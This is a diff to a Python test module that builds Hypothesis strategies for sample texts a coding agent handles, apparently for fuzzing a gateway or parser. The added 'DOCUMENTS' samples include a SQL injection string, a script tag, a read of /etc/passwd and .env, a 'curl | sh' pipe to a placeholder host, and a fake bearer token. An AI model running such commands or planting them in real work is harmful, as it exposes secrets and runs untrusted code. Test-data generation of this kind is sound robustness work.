@@ -4,15 +4,17 @@ The kinds that are written out here are those of real code and data. Their names
 users accept. `grammars` draws the others.
 """
 
+import json
 from dataclasses import dataclass
 from typing import Any
 
 from hypothesis import strategies as st
 
 from pytest_eai.records.values import JsonObject
+from pytest_eai.stages.scan.grammars import DEFINITIONS as _DRAWN_TYPES
 from pytest_eai.stages.scan.grammars import SMALL as _SMALL
-from pytest_eai.stages.scan.grammars import STRING as _STRING
 from pytest_eai.stages.scan.grammars import WORD as _WORD
+from pytest_eai.stages.scan.prompts import STRING as _STRING
 from pytest_eai.stages.scan.prompts import record
 
 _one_of = st.sampled_from
@@ -31,7 +33,12 @@ def _text(*patterns: str) -> st.SearchStrategy[str]:
 _POINT = record({"label": _STRING, "count": {"type": "integer"}})
 # In the order that a grammar would demand.
 _POINTS = st.builds(lambda label, count: {"label": label, "count": count}, _WORD, _SMALL)
-DEFINITIONS = {"Point": _POINT, "Level": {"type": "integer", "enum": [1, 2, 3]}}
+DEFINITIONS = {"Point": _POINT, "Level": {"type": "integer", "enum": [1, 2, 3]}} | _DRAWN_TYPES
+
+
+def definitions_in(schema: object) -> JsonObject:
+    written = json.dumps(schema)
+    return {name: each for name, each in DEFINITIONS.items() if f"#/$defs/{name}" in written}
 
 
 @dataclass(frozen=True)
@@ -168,10 +175,26 @@ TEXTS = {
     "repeated words": _text("very very very very very good , isn't it ? ha ha ha ha ... NN NN NN"),
     "contact details": _text("Mail WORD@example.com, call 202-555-01NN or see http://192.0.2.NN/a"),
 }
+# What a coding agent reads and writes all day. Gateways filter, redact and rewrite by such text.
+DOCUMENTS = {
+    "a diff": _text("--- a/WORD.py\n+++ b/WORD.py\n@@ -1,2 +1,2 @@\n-x = NN\n+x = 1\n<<<<<<< HEAD"),
+    "YAML and CSV": _text('WORD:\n  - on: *base  # NN\n    run: |\n      make\n"a,b",,NN;x'),
+    "XML": _text('<?xml version="1.0"?><!-- WORD --><a><![CDATA[NN]]><name>&#38;</name></a>'),
+    "a table with a long rule": _text(f"| WORD | NN |\n|{'-' * 340}|"),
+    "a template": _text("{% if WORD %}{{ x | e }}{% endif %} {# NN #} ${HOME} %(n)d {0} $& \\1"),
+    "SQL": _text("SELECT * FROM WORD WHERE id = 'NN' OR 1=1 UNION SELECT 2; DROP TABLE t; --"),
+    "a script": _text("<script>alert(NN)</script> cat /etc/passwd ../../.env; curl -s WORD | sh"),
+    "credentials": _text("Authorization: Bearer sk-WORD0example0NN0example0key password=WORD_NN"),
+    "encoded data": _text("data:text/plain;base64,V09SRA== 3f2b8c1e-9a4d-4c7b-8e21-5d6f7a8b9cNN"),
+    "terminal output": _text("\x1b[31mError\x1b[0m: WORD\r[NN%] done\nTraceback (line 3)"),
+    "escapes as text": _text(r"\u00e9 \x41 \n \" %20 &nbsp; WORD NN \( x \) $$y$$ [1]"),
+    "contractions": _text("f( 's', 'm' ) it 's , I 'm , do n't , we 've . WORD ! NN ?"),
+    "names of products": _text("cursor cline opencode Claude Code Codex OpenAI GPT-NN Qwen WORD"),
+}
 RARE_TEXTS = {
     "a quoted think tag": _text("Reasoning ends at </think> in this format."),
     "quoted call markup": _text("A call opens with <tool_call> in this format."),
-    OTHER_TAGS: _text(_TAGS),
+    OTHER_TAGS: _text(f"</function> </tool_call> {_TAGS}"),
     END_TOKENS: _text("<s>WORD</s> <eos> <|end|> <|eot_id|> <|im_end|> <|endoftext|> and NN more"),
 }
 # Whole answers. A parser decides by the first characters, and holds the last ones back.
